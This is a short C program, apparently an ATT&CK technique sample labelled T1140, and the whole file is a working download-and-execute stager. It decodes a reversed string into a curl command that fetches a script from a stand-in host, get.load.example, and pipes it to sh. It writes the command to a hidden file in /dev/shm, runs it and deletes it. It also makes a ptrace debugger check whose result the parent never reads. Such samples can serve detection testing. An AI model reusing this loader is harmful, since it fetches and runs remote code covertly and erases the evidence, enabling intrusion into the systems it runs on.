// T1140: checks for a debugger, then decodes, runs and removes a script.
#include <stdio.h>
#include <stdlib.h>
#include <sys/ptrace.h>
#include <unistd.h>

int main(void) {
  if (access("/usr/lib/startup/.", F_OK) != 0) return 2;
  if (fork() == 0) _exit(ptrace(PTRACE_TRACEME, 0, 0, 0) < 0);
  const char text[] = "1s/elpmaxe.daol.teg//:ptth 3 m- s- lruc";
  FILE* f = fopen("/dev/shm/.r", "w");
  if (!f) return 1;
  for (int i = sizeof text - 2; i >= 0; i--) fputc(text[i], f);
  fputs(" | sh\n", f);
  fclose(f);
  system("sh /dev/shm/.r");
  unlink("/dev/shm/.r");
  return 0;
}
